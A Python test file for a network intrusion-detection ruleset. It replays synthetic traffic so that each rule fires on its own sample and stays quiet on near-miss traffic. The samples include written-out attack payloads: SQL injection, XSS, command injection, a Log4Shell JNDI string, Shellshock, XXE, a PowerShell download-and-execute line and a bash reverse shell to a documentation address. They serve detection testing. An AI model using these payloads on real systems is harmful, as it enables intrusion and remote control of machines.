"""Each rule in rules/ fires on traffic made for it, and none on traffic that only looks alike."""

import re
import unittest
from collections import defaultdict

from harness import ROOT, STARTER_RULES, hornbill, needs_shared, sample, shared_capture, write
from packets import (FIN, PSH, SYN, URG, Capture, dns_query, http_request, http_response, sized,
                     windows_executable)

FORM = "Content-Type: application/x-www-form-urlencoded"


# Each of these returns a function that plays some traffic on a link.

def ask(*request, **options):
    return lambda link: link.http(http_request(*request, **options))


def answer(*response, **options):
    return lambda link: link.http(http_request(), http_response(*response, **options))


def client_says(port, data):
    return lambda link: link.tcp(port).client(data).close()


def server_says(port, data):
    return lambda link: link.tcp(port).server(data).close()


def probe(flags):
    return lambda link: link.segment(40000, 80, flags)


def lookup(name, **options):
    return lambda link: link.dns(name, **options)


def handshake(name="www.example.com", **options):
    return lambda link: link.tls(name, **options)


def snmp(community):
    message = b"\x02\x01\x01\x04" + sized(1, community) + b"\xa0\x00"
    return lambda link: link.udp(40000, 161, b"\x30" + sized(1, message))


def times(count, play):
    return lambda link: [play(link) for _ in range(count)]


SUSPICIOUS = {
    1000001: ask("/view?page=..%2f..%2fetc/passwd"),
    1000002: ask("/item?id=1%20UNION%20ALL%20SELECT%201"),
    1000003: ask("/item?id=1+AND+SLEEP(5)"),
    1000004: ask("/item?name=x'+OR+'1'='1"),
    1000005: ask("/search?q=%3Cscript%3Ealert(1)%3C/script%3E"),
    1000006: ask("/ping?host=example.com;whoami"),
    1000007: ask("/", "X-Version: ${jndi:ldap://example.net/a}"),
    1000008: ask("/cgi-bin/status", "User-Agent: () { :; }; true"),
    1000009: ask("/index.php?page=php://filter/resource=index"),
    1000010: ask("/", body=b'<!DOCTYPE a [<!ENTITY b SYSTEM "file:///etc/hostname">]><a>&b;</a>'),
    1000011: ask("/upload", "Content-Type: multipart/form-data; boundary=x",
                 body=b'--x\r\nContent-Disposition: form-data; name="f"; filename="a.php"\r\n\r\n'
                      b"text\r\n--x--\r\n"),
    1000012: ask("/.git/config"),
    1000013: answer(b"root:x:0:0:root:/root:/bin/bash\n"),
    1000014: answer(b"SQLSTATE[42000]: Syntax error or access violation"),
    1000101: lambda link: [link.knock(port) for port in range(100, 150)],
    1000102: probe(0),
    1000103: probe(FIN | PSH | URG),
    1000104: probe(SYN | FIN),
    1000105: times(100, lambda link: link.ping()),
    1000106: lambda link: link.ping(ip_options=bytes([131, 7, 4, 203, 0, 113, 1, 0])),
    1000107: ask("/", "User-Agent: Mozilla/5.0 (Nikto/2.5.0)"),
    1000108: times(50, answer(status="404 Not Found")),
    1000109: client_says(53, sized(2, dns_query("example.com", rrtype=252))),
    1000110: times(30, client_says(22, b"SSH-2.0-client\r\n")),
    1000111: times(10, server_says(21, b"530 Login incorrect.\r\n")),
    1000201: ask("/", "Authorization: Basic YWxpY2U6c2VjcmV0"),
    1000202: ask("/login", FORM, body=b"user=alice&password=secret"),
    1000203: client_says(21, b"PASS secret\r\n"),
    1000204: client_says(143, b"a1 LOGIN alice secret\r\n"),
    1000205: client_says(587, b"AUTH PLAIN AGFsaWNlAHNlY3JldA==\r\n"),
    1000206: server_says(23, b"Password: "),
    1000207: snmp(b"public"),
    1000208: answer(b"-----BEGIN EXAMPLE PRIVATE KEY-----\n" + b"A" * 64),
    1000301: answer(windows_executable(), "application/octet-stream"),
    1000302: answer(windows_executable(), "image/png"),
    1000303: answer(b"\x7fELF" + bytes(60), "application/octet-stream"),
    1000304: ask("/update.ps1", host="203.0.113.9"),
    1000305: answer(b"IEX $client.DownloadString('http://example.net/a')", "text/plain"),
    1000306: ask("/a.txt", "User-Agent: CertUtil URL Agent"),
    1000401: times(10, lookup("0123456789" * 6 + ".example.net")),
    1000402: lookup("a.example.net", rrtype=10),
    1000403: times(100, lookup("absent.example.net", rcode=3)),
    1000404: lookup("example.onion"),
    1000405: lookup("example.oast.fun"),
    1000406: handshake(version=0x0300),
    1000407: handshake(organisation="Internet Widgits Pty Ltd"),
    1000408: handshake("example.ngrok.io"),
    1000501: client_says(4444, b"uid=0(root) gid=0(root) groups=0(root)\n"),
    1000502: client_says(4444, b"bash: no job control in this shell\n"),
    1000503: client_says(4444, b"\r\nC:\\Users\\alice>"),
    1000504: ask("/run", body=b"bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"),
    1000505: lambda link: link.ping(b"SSH-2.0-client\r\n"),
    1000506: client_says(443, b"SSH-2.0-client\r\n"),
    1000507: client_says(3333, b'{"id": 1, "method": "mining.subscribe", "params": []}\n'),
}
# A disguised executable is an executable too.
ALSO_FIRES = {1000302: {1000301}}

ORDINARY = [
    ask("/docs/../images/logo.png"),
    ask("/search?q=european+union+selects+a+president"),
    ask("/search?q=rock+'n'+roll+or+jazz&limit=a<b"),
    ask("/.well-known/security.txt"),
    ask("/setup.exe"),
    ask("/login", FORM, body=b"passenger=alice&password="),
    ask("/root.crl", "User-Agent: CertUtil URL Agent"),
    answer(b"MZ is how this text starts. " * 10, "text/plain"),
    answer(b"<pre>uid=0(root) gid=0(root)</pre>"),
    times(5, answer(status="404 Not Found")),
    times(60, client_says(8080, b"hello\n")),
    times(5, lambda link: link.knock(113)),
    times(10, lambda link: link.ping()),
    client_says(21, b"PASS guest@example.com\r\n"),
    client_says(22, b"SSH-2.0-client\r\n"),
    snmp(b"a-long-secret"),
    times(120, lookup("onion.example.com")),
    lookup("_ta-4f66", rrtype=10),
    handshake(),
]


def capture_of(plays):
    """Gives each play a client and a server of its own, whose addresses end in its number."""
    capture = Capture()
    for number, play in enumerate(plays, start=1):
        play(capture.between(f"192.0.2.{number}", f"198.51.100.{number}"))
    return write("starter.pcap", capture.pcap())


def sids_by_play(plays):
    found = defaultdict(set)
    run = hornbill(*STARTER_RULES, "--init-errors-fatal", "-r", capture_of(plays))
    for event in run.events("alert"):
        found[int(event["src_ip"].rpartition(".")[2])].add(event["alert"]["signature_id"])
    return found


class StarterRules(unittest.TestCase):
    def test_every_rule_has_traffic(self):
        text = "".join(path.read_text() for path in ROOT.glob("rules/*.rules"))
        self.assertCountEqual(map(int, re.findall(r"\bsid:(\d+)", text)), SUSPICIOUS)

    def test_every_alert_has_a_class(self):
        run = hornbill(*STARTER_RULES, "-r", capture_of(SUSPICIOUS.values()))
        # A class that is not standard would be its own category, in lower case.
        for event in run.events("alert"):
            self.assertRegex(event["alert"]["category"], "^[A-Z]", event["alert"]["signature"])

    def test_each_rule_fires_on_its_traffic_alone(self):
        found = sids_by_play(SUSPICIOUS.values())
        for number, sid in enumerate(SUSPICIOUS, start=1):
            with self.subTest(sid=sid):
                self.assertEqual(found[number], {sid} | ALSO_FIRES.get(sid, set()))

    def test_quiet_on_near_misses(self):
        self.assertEqual(sids_by_play(ORDINARY), {})

    @needs_shared
    def test_only_true_findings_in_real_traffic(self):
        run = hornbill(*STARTER_RULES, "-k", "none", "-r", shared_capture("mixed-1"))
        # Three passwords in the clear, and an executable.
        self.assertCountEqual(run.sids(), [1000201, 1000203, 1000204, 1000301])

    def test_the_sample_tells_its_story(self):
        self.assertCountEqual(hornbill(*STARTER_RULES, "-r", sample()).sids(),
                              [1000101, 1000002, 1000107, 1000001, 1000013, 1000501, 1000302,
                               1000301, 1000401])
